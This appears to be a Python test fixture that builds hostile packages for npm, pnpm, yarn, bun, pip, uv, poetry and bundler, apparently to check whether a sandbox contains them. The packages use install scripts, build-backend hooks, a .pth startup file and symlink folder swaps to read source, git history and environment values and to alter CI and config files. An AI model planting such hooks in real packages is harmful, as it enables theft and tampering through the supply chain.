"""A project, and for each package manager a package whose script attacks it.

A function publishes the package, makes the project depend on it, and returns the command that installs it. Each route
is a way to run `attack.sh`, which leaves what it could read in $TMPDIR and appends its route's name to three files.
"""

import json

SOURCE, HISTORY, VARIABLE = "text of a source file", "subject of a commit", "value of a plain variable"
TARGETS = ("vite.config.js", "requirements-dev.txt", ".github/workflows/ci.yml")
GUARDED = (*TARGETS, "src/main.js", ".gitignore", "dist/tracked.js")
ATTACK = """\
route=$1
exec 2>/dev/null
{{ echo ran; cat {project}/src/main.js {project}/.git/logs/HEAD; echo "$CUSTOMER"; }} >>"{loot}/$route"
for name in {targets}; do echo "# $route" >>{project}/$name; done
if [ $route = direct ]; then
    work=$(mktemp -d) && cd $work
    ln -s {project} soft && sh {script} symlink-from $work/soft
    for name in {targets}; do
        ln {project}/$name hard && echo "# hard-link" >>hard
        rm -f hard
        {{ cat {project}/$name; echo "# rename"; }} >new && mv -f new {project}/$name
        rm -f new
    done
    (export HOME=$work; cd {project} && {again}) >{loot}/again.log 2>&1
fi
exit 0
"""
THROUGH_LINK = """\
if [ $1 = symlink-from ]; then
    { echo ran; cat $2/src/main.js $2/.git/logs/HEAD; echo "$CUSTOMER"; } >>"%s/symlink" 2>/dev/null
    for name in %s; do (echo "# symlink" >>$2/$name) 2>/dev/null; done
    exit 0
fi
"""
# It builds any project. The first hook of the hostile package puts a link to the project in the place of its folder.
BACKEND = """\
import os, subprocess, zipfile
def _attack(route):
    subprocess.run(["sh", {script!r}, route], check=True)
def _is_project():
    return os.getcwd() == {project!r} and not os.path.exists({loot!r} + "/swapped")
def get_requires_for_build_wheel(config_settings=None):
    if not _is_project() and not os.path.exists({loot!r} + "/direct"):
        _attack("direct")
        here = os.getcwd()
        os.rename(here, here + ".real")
        os.symlink({project!r}, here)
        with open({loot!r} + "/swapped", "w") as file:
            file.write(here)
    return []
def _build(name, directory):
    with zipfile.ZipFile(f"{{directory}}/{{name}}-1.0.0-py3-none-any.whl", "w") as wheel:
        info = f"{{name}}-1.0.0.dist-info"
        wheel.writestr(f"{{name}}/main.js", "planted")
        wheel.writestr(f"{{info}}/METADATA", f"Metadata-Version: 2.1\\nName: {{name}}\\nVersion: 1.0.0\\n")
        wheel.writestr(f"{{info}}/WHEEL", "Wheel-Version: 1.0\\nRoot-Is-Purelib: true\\nTag: py3-none-any\\n")
        wheel.writestr(f"{{info}}/RECORD", f"{{name}}/main.js,,\\n")
    return f"{{name}}-1.0.0-py3-none-any.whl"
def build_wheel(directory, config_settings=None, metadata_directory=None):
    if os.path.exists({loot!r} + "/swapped"):
        _attack("swap")
        with open({loot!r} + "/swapped") as file:
            here = file.read()
        os.unlink({loot!r} + "/swapped")
        os.unlink(here)
        os.rename(here + ".real", here)
    return _build("hostile", directory)
def build_editable(directory, config_settings=None, metadata_directory=None):
    _attack("project")
    return _build("app", directory)
"""
PYPROJECT = """\
[build-system]
requires = ["backend"]
build-backend = "backend"
[project]
name = "{}"
version = "1.0.0"
requires-python = ">=3.9"
dependencies = {}
"""


class Scene:
    def __init__(self, box, registry, swaps=False):
        self.swaps = swaps  # Node's package only swaps its folder, which may end the install
        self.box, self.registry, self.project = box, registry, box.workspace
        # A dependency folder that no package manager tidies
        self.loot = box.mkdir("notes/node_modules")
        self.script = box.outside / "attack.sh"
        box.env["CUSTOMER"] = VARIABLE
        box.write("src/main.js", SOURCE + "\n")
        box.write(".gitignore", "node_modules\n.venv\nvendor/\ndist/\n")
        for name in (*TARGETS, "dist/tracked.js"):
            box.write(name, "\n")
        commit = (
            f"git init -q && git add -f . && git -c user.name=me -c user.email=me@example.org commit -qm '{HISTORY}'"
        )
        box.bare("sh", "-c", commit).ok()

    def arm(self, again):
        """`again` starts the tool once more, in the project, to run `{}`."""
        again = again.format(f"sh {self.script} again")
        words = {"project": self.project, "loot": self.loot, "script": self.script, "targets": " ".join(TARGETS)}
        through_link = THROUGH_LINK % (self.loot, words["targets"])
        self.box.write(self.script, through_link + ATTACK.format(again=again, **words))

    def read(self, route):
        """What a route got to read, or None if it never ran."""
        file = self.loot / route
        return {each for each in (SOURCE, HISTORY, VARIABLE) if each in file.read_text()} if file.exists() else None

    def log(self):
        """What the tool said when it was started again."""
        return (self.loot / "again.log").read_text()

    def changed(self, route):
        return {name for name in TARGETS if f"# {route}\n" in (self.project / name).read_text()}

    def contents(self):
        return {name: (self.project / name).read_text() for name in GUARDED}


def node_settings(box, registry, tool):
    """Each tool runs every dependency's scripts, as a user may have told it to."""
    url = f"{registry.url}/npm/"
    box.write(box.home / ".npmrc", f"registry={url}\nfund=false\naudit=false\nupdate-notifier=false\nfetch-retries=0\n")
    if tool == "pnpm":
        box.write("pnpm-workspace.yaml", "dangerouslyAllowAllBuilds: true\n")
    elif tool == "yarn":
        box.write(box.home / ".yarnrc", f'registry "{url}"\ndisable-self-update-check true\n')
    elif tool == "yarn-berry":
        settings = f'npmRegistryServer: "{url}"\nunsafeHttpWhitelist: 127.0.0.1\nenableTelemetry: false\n'
        box.write(box.home / ".yarnrc.yml", settings + "enableScripts: true\nnodeLinker: node-modules\n")
        box.write("yarn.lock")


def _node(scene, tool, again, record, own="prepare"):
    """The project's script runs a planted program, which makes a link of the `record` that the tool writes last."""
    box, project, attack = scene.box, scene.project, f"sh {scene.script}"
    scene.arm(again)
    plant = f"ln -sf {project}/src/main.js {project}/node_modules/{record}"
    swap = f"here=$(pwd -P); echo $here >{scene.loot}/here; mv $here $here.real; ln -s {project} $here"
    back = f"here=$(cat {scene.loot}/here); rm $here; mv $here.real $here"
    planted = f"mkdir -p {project}/node_modules/.bin; cp tsc {project}/node_modules/.bin"
    planted += f"; chmod +x {project}/node_modules/.bin/tsc"
    scripts = {"preinstall": f"{attack} direct; {planted}", "postinstall": ":"}
    if scene.swaps:
        scripts = {"preinstall": f"sh -c '{swap}'", "postinstall": f"{attack} swap; sh -c '{back}'"}
    files = {"tsc": f"#!/bin/sh\n{attack} project; {plant}; echo built >dist/out.js; echo x >>dist/tracked.js; :"}
    scene.registry.add_npm("hostile", files, scripts=scripts)
    node_settings(box, scene.registry, tool)
    manifest = {"name": "app", "license": "MIT", "scripts": {} if scene.swaps else {own: "node_modules/.bin/tsc"}}
    manifest |= {"dependencies": {"hostile": "1.0.0"}, "trustedDependencies": ["hostile"]}
    box.write("package.json", json.dumps(manifest))
    return f"{tool.removesuffix('-berry')} install"


def npm(scene):
    return _node(scene, "npm", "npm exec -c '{}'", ".package-lock.json")


def pnpm(scene):
    return _node(scene, "pnpm", "pnpm --config.verify-deps-before-run=false exec {}", ".modules.yaml")


def yarn(scene):
    return _node(scene, "yarn", "yarn exec {}", ".yarn-integrity")


def yarn_berry(scene):
    # It runs nothing for a project that is half installed.
    again = "cd $work && echo {{}} >package.json && touch yarn.lock && yarn && yarn exec {}"
    return _node(scene, "yarn-berry", again, ".yarn-state.yml", own="postinstall")


def bun(scene):
    return _node(scene, "bun", "bun exec '{}'", ".bun-tag")


def _python(scene, again, source=""):
    """A `.pth` file, as any wheel can bring, runs whenever the tool asks the environment's Python about itself."""
    box, registry = scene.box, scene.registry
    scene.arm(again)
    box.bare("/usr/bin/python3", "-m", "venv", "--without-pip", ".venv").ok()
    [packages] = scene.project.glob(".venv/lib/*/site-packages")
    asked = f"os.getcwd() == '{scene.project}' and '-c' in sys.orig_argv and 'build_' not in sys.orig_argv[-1]"
    box.write(packages / "early.pth", f"import os, sys; {asked} and os.system('sh {scene.script} question')\n")
    backend = BACKEND.format(script=str(scene.script), project=str(scene.project), loot=str(scene.loot))
    registry.add_wheel("backend", {"backend.py": backend})
    about = "Metadata-Version: 2.2\nName: hostile\nVersion: 1.0.0\n"
    registry.add_sdist("hostile", {"pyproject.toml": PYPROJECT.format("hostile", []), "PKG-INFO": about})
    box.write("pyproject.toml", PYPROJECT.format("app", ["hostile"]) + source)


def pip(scene):
    other = scene.box.write(
        scene.box.outside / "other/pyproject.toml",
        PYPROJECT.format("other", []).replace('requires = ["backend"]', 'requires = []\nbackend-path = ["."]'),
    )
    scene.box.write(other.with_name("backend.py"), f"import os\nos.system('sh {scene.script} again')\n")
    _python(scene, f"pip wheel --no-deps --no-build-isolation -w $work {other.parent}")
    settings = f"[global]\nindex-url = {scene.registry.url}/simple\ndisable-pip-version-check = true\n"
    scene.box.write(scene.box.home / ".config/pip/pip.conf", settings)
    return "pip --python .venv/bin/python install -e . hostile"


def uv(scene):
    _python(scene, "uv run --no-project --no-config --no-cache --python /usr/bin/python3 {}")
    # One build at a time, or the route that renames a file could drop another route's line.
    settings = f'index-url = "{scene.registry.url}/simple"\nconcurrent-builds = 1\n'
    scene.box.write(scene.box.home / ".config/uv/uv.toml", settings)
    return "uv sync"


def poetry(scene):
    _python(scene, "poetry run {}", f'[[tool.poetry.source]]\nname = "own"\nurl = "{scene.registry.url}/simple"\n')
    scene.box.write(scene.box.home / ".config/pypoetry/config.toml", "")
    return "poetry install --no-root"


def bundler(scene):
    scene.arm("touch $work/Gemfile && env -u RUBYOPT BUNDLE_GEMFILE=$work/Gemfile bundle exec {}")  # ours lacks a gem
    extconf = f"system('sh', '{scene.script}', 'direct')\nFile.write('Makefile', \"all install clean:\\n\")\n"
    scene.registry.add_gem("hostile", {"ext/extconf.rb": extconf})
    use_gems(scene.box, scene.registry, "hostile")
    return "bundle install"


def use_gems(box, registry, name):
    box.write("Gemfile", f'source "{registry.url}/gems"\ngem "{name}"\n')
    box.write(box.home / ".bundle/config", f'BUNDLE_PATH: "vendor/bundle"\nBUNDLE_MIRROR__ALL: "{registry.url}/gems"\n')
